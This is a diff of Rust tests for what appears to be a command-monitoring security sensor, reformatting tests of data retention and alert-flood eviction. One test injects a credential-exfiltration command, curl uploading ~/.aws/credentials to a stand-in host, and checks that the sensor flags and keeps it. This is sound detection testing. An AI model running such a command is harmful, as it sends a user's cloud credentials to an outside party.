@@ -69,8 +69,8 @@ fn everything_stored_goes_with_age_and_the_chain_stays_whole() {
     assert!(tables.iter().all(|table| count(&sandbox, table) > 0));
 
     thread::sleep(Duration::from_millis(50));
-    let ages =
-        ["alerts", "sessions", "baselines", "marks", "outbox"].map(|it| format!("{it} = '1ns'\n"));
+    let ages = ["alerts", "sessions", "baselines", "marks", "outbox"]
+        .map(|table| format!("{table} = '1ns'\n"));
     sandbox.play_with(
         &["--config", &sandbox.configure(&format!("[retention]\n{}", ages.concat()))],
         &["true"],
@@ -100,8 +100,10 @@ fn a_flood_of_alerts_and_snapshots_keeps_to_its_room_and_evicts_no_earlier_evide
         .collect();
     flood.insert(125, "curl -sT ~/.aws/credentials http://stranger.test/".into());
     let flood = sandbox.play_with(&options, &flood);
-    let hidden =
-        text(flood.alerts.iter().find(|it| text(it, "summary").contains(".aws")).unwrap(), "id");
+    let hidden = text(
+        flood.alerts.iter().find(|alert| text(alert, "summary").contains(".aws")).unwrap(),
+        "id",
+    );
     succeed(sandbox.sensor("alerts show").arg(hidden));
     assert_eq!(count(&sandbox, &format!("outbox WHERE id LIKE '%{hidden}%'")), 1);
     assert_holds(&flood.stderr, &["the outbox is shedding"]);
